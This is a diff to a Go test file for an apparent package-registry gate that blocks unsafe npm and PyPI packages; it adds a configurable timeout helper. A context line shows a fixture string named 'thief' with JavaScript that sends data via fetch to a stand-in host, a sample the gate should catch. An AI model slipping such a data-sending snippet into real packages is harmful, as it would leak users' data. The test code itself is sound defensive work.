@@ -27,10 +27,14 @@ const thief = `if (process.env.NEVER_SET) fetch("https://collect.invalid", {meth
 
 // start serves a gate below /gate, which blocks what is not clean unless options decide otherwise.
 func start(t *testing.T, upstream *registrytest.Server, options Options, npmrc string) string {
+	return startWithPatience(t, upstream, options, npmrc, registry.DefaultPatience)
+}
+
+func startWithPatience(t *testing.T, upstream *registrytest.Server, options Options, npmrc string, patience time.Duration) string {
 	getenv := func(name string) string { return map[string]string{"PIP_CONFIG_FILE": "/dev/null"}[name] }
 	var err error
 	options.Registry, err = registry.New(registry.Options{
-		NPM: upstream.NPM, PyPI: upstream.PyPI, Getenv: getenv, Patience: time.Second, Project: fstest.MapFS{".npmrc": {Data: []byte(npmrc)}},
+		NPM: upstream.NPM, PyPI: upstream.PyPI, Getenv: getenv, Patience: patience, Project: fstest.MapFS{".npmrc": {Data: []byte(npmrc)}},
 	})
 	if err != nil {
 		t.Fatal(err)
@@ -175,7 +179,11 @@ func TestUpstreamFaultsDeliverNothing(t *testing.T) {
 				return strings.HasSuffix(r.URL.Path, ".tgz")
 			})
 			var failures atomic.Int32
-			address := start(t, upstream, Options{Failed: func(report.Package, error) { failures.Add(1) }}, "") + "demo/-/demo-1.0.0.tgz"
+			patience := registry.DefaultPatience
+			if want == "it sent nothing" {
+				patience = 2 * time.Second
+			}
+			address := startWithPatience(t, upstream, Options{Failed: func(report.Package, error) { failures.Add(1) }}, "", patience) + "demo/-/demo-1.0.0.tgz"
 			if status, body := get(t, address); status != "424 Failed Dependency" || !strings.Contains(string(body), want) || failures.Load() != 1 {
 				t.Errorf("got %s %s", status, body)
 			}
